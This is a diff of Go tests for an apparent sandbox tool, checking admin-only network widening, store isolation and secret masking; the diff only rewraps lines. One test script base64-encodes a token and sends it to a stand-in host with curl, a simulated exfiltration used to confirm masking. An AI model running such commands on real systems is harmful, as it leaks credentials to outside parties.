@@ -47,7 +47,8 @@ func TestOnlyTheAdminWidensAnInstallation(t *testing.T) {
 	h.Install("")
 	h.Call("curl -s other.example").Denied("other.example", "not-granted").Says("workspace's admin")
 	h.Postern("explain", "--installation", harness.Installation, "other.example").Exits(1)
-	for _, flags := range []string{"-a other.example", "--learn", "-p ceiling.yaml", "--upstream-proxy http://web.example", "-r .", "--user 0"} {
+	for _, flags := range []string{"-a other.example", "--learn", "-p ceiling.yaml",
+		"--upstream-proxy http://web.example", "-r .", "--user 0"} {
 		h.Curl("--installation "+harness.Installation+" "+flags, "other.example").Refused("INVALID_VALUE")
 	}
 	h.Admin("set", harness.Installation, "--network-access", "unrestricted").Exits(0)
@@ -141,7 +142,8 @@ func TestAPlainRunNeitherOpensNorShowsTheStore(t *testing.T) {
 	h.Install("state: {path: /state/s}")
 	h.Call("true").Exits(0)
 	h.Write(store+".other", "beside")
-	h.Sh("-w "+strings.TrimSuffix(store, "store.db"), fmt.Sprintf("! cat %[1]s && ! ls %[1]s.d && ! rm %[1]s && cat %[1]s.other", store)).Prints("beside")
+	h.Sh("-w "+strings.TrimSuffix(store, "store.db"),
+		fmt.Sprintf("! cat %[1]s && ! ls %[1]s.d && ! rm %[1]s && cat %[1]s.other", store)).Prints("beside")
 }
 
 func TestSecretsAreMaskedEverywhere(t *testing.T) {
@@ -149,11 +151,14 @@ func TestSecretsAreMaskedEverywhere(t *testing.T) {
 	const secret = "Tok3n-of-the-lab"
 	h.Env = []string{"TOKEN=" + secret}
 	const script = `printf Tok3n-; sleep .1; echo of-the-lab; printf "user:$TOKEN" | base64 >&2; curl -s $TOKEN.other.example; true`
-	out := h.Exec(harness.RunArgv("--secret TOKEN --name masked --result result --events events", []string{"sh", "-c", script, secret})...).Exits(0)
+	out := h.Exec(harness.RunArgv("--secret TOKEN --name masked --result result --events events",
+		[]string{"sh", "-c", script, secret})...).Exits(0)
 	for place, text := range map[string]string{
-		"stdout": out.Out, "stderr": out.Err, "result": h.Read("result"), "events": h.Read("events"), "inspect": h.Postern("inspect", "masked").Out,
+		"stdout": out.Out, "stderr": out.Err, "result": h.Read("result"), "events": h.Read("events"),
+		"inspect": h.Postern("inspect", "masked").Out,
 	} {
-		if !strings.Contains(text, "[masked:TOKEN]") || strings.Contains(strings.ToLower(text), strings.ToLower(secret)) || strings.Contains(text, "b2YtdGhl") {
+		if !strings.Contains(text, "[masked:TOKEN]") || strings.Contains(strings.ToLower(text), strings.ToLower(secret)) ||
+			strings.Contains(text, "b2YtdGhl") {
 			t.Errorf("%s: %s", place, text)
 		}
 	}
